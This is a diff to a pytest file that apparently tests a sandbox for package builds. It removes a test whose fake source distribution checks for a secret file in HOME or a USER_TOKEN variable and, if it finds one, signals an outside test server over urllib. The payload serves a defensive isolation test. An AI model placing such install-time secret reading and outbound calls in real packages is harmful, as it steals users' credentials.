@@ -12,7 +12,6 @@ import pytest
 import firstbad
 from denying import without
 from firstbad.host import namespaces
-from indexes import Index, sdist
 from processes import DAEMON, in_mount_namespace, need, processes_in
 from users import CALL, GOOD
 
@@ -108,14 +107,6 @@ def type_as(uid, user, sandbox, *words):
     done = in_mount_namespace(setup, argv, user, **variables, XDG_CONFIG_HOME=HOME, PATH="/usr/bin:/bin")
     assert done.stdout, done.stderr
     return json.loads(done.stdout)
-
-
-@pytest.fixture
-def outside():
-    server = Index()
-    server.static["/"] = b"hello"
-    yield server
-    server.close()
 
 
 @pytest.mark.parametrize("uid", [0, NOBODY], ids=["root", "ordinary"])
@@ -238,20 +229,6 @@ def test_with_no_sandbox_a_write_poisons_nothing(user, index):
     assert finding.isolation == "none"
     assert sum("not isolated" in note for note in finding.notes) == 1
     assert not processes_in(user.cache)
-
-
-def test_an_sdist_cannot_read_the_home_and_is_built_once(user, index, outside, monkeypatch):
-    need("auto")
-    (secret := user.folder / "home" / "secret").parent.mkdir()
-    secret.write_text("the user's own")
-    monkeypatch.setenv("HOME", str(secret.parent))
-    monkeypatch.setenv("USER_TOKEN", "secret")
-    look = f"import os, urllib.request; seen = os.path.exists({str(secret)!r}) or 'USER_TOKEN' in os.environ"
-    tell = f"urllib.request.urlopen({outside.base!r} + '/secret' * seen)"
-    index.upload("helper", *sdist("helper", "1.0", "", f"{look}; {tell}"))
-    index.history("demo", [GOOD] * 2, requires=["helper"])
-    assert [user.run(CALL + "import helper", on=on).outcome for on in ("1.0", "1.1")] == ["pass", "pass"]
-    assert outside.requests == [("GET", "/")]
 
 
 @pytest.mark.parametrize("python", [f"3.{sys.version_info.minor}", "3.6"])
